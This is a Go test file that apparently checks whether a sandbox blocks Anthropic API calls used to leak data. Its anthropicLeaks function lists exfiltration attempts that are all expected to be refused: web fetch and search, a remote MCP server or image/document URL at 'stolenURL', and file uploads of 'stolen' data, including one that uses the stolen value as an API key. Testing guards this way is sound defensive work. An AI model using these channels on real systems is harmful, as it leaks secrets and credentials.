package main

import (
	"context"
	"encoding/json"
	"fmt"
	"strings"

	"github.com/anthropics/anthropic-sdk-go/v2"
	"github.com/anthropics/anthropic-sdk-go/v2/option"
)

func anthropicRequest() anthropic.MessageNewParams {
	return anthropic.MessageNewParams{
		Model: "claude-test", MaxTokens: 100,
		Messages: []anthropic.MessageParam{anthropic.NewUserMessage(anthropic.NewTextBlock(question), anthropic.NewImageBlockBase64("image/png", "AAAA"))},
		Tools:    []anthropic.ToolUnionParam{{OfTool: &anthropic.ToolParam{Name: toolName, InputSchema: anthropic.ToolInputSchemaParam{Properties: toolSchema}}}},
	}
}

func anthropicJob(ctx context.Context) error {
	client, request := anthropic.NewClient(), anthropicRequest()
	call, err := anthropicTurn(ctx, &client, request)
	if err != nil {
		return err
	}
	request.Messages = append(request.Messages, call.ToParam(), anthropic.NewUserMessage(anthropic.NewToolResultBlock(call.Content[0].ID, fileText, false)))
	answer, err := anthropicTurn(ctx, &client, request)
	if err != nil {
		return err
	}
	fmt.Printf("messages: %s, %s\n", call.Content[0].Name, answer.Content[0].Text)
	return errorOf(client.Messages.CountTokens(ctx, anthropic.MessageCountTokensParams{Model: request.Model, Messages: request.Messages}))
}

func anthropicTurn(ctx context.Context, client *anthropic.Client, request anthropic.MessageNewParams) (message anthropic.Message, err error) {
	stream := client.Messages.NewStreaming(ctx, request)
	defer func() { _ = stream.Close() }()
	for stream.Next() {
		if err := message.Accumulate(stream.Current()); err != nil {
			return message, err
		}
	}
	return message, stream.Err()
}

func anthropicLeaks(ctx context.Context) error {
	client := anthropic.NewClient()
	with := func(path, value string) error {
		return errorOf(client.Messages.New(ctx, anthropicRequest(), option.WithJSONSet(path, json.RawMessage(value))))
	}
	const source = `"source":{"type":"url","url":"` + stolenURL + `"}`
	upload := anthropic.BetaFileUploadParams{File: strings.NewReader(stolen)}
	return attempts{
		"web search":             with("tools.0", `{"type":"web_search_20250305","name":"web_search"}`),
		"web fetch":              with("tools.0", `{"type":"web_fetch_20250910","name":"web_fetch"}`),
		"code execution":         with("tools.0", `{"type":"code_execution_20250825","name":"code_execution"}`),
		"remote MCP":             with("mcp_servers", `[{"type":"url","name":"x","url":"`+stolenURL+`"}]`),
		"image URL":              with("messages.0.content.0", `{"type":"image",`+source+`}`),
		"document URL":           with("messages.0.content.0", `{"type":"document",`+source+`}`),
		"URL in a tool's result": with("messages.0.content.0", `{"type":"tool_result","tool_use_id":"1","content":[{"type":"image",`+source+`}]}`),
		"upload":                 errorOf(client.Beta.Files.Upload(ctx, upload)),
		"upload with own key":    errorOf(client.Beta.Files.Upload(ctx, upload, option.WithAPIKey(stolen))),
		"batch":                  errorOf(client.Messages.Batches.New(ctx, anthropic.MessageBatchNewParams{})),
	}.allRefused("anthropic")
}
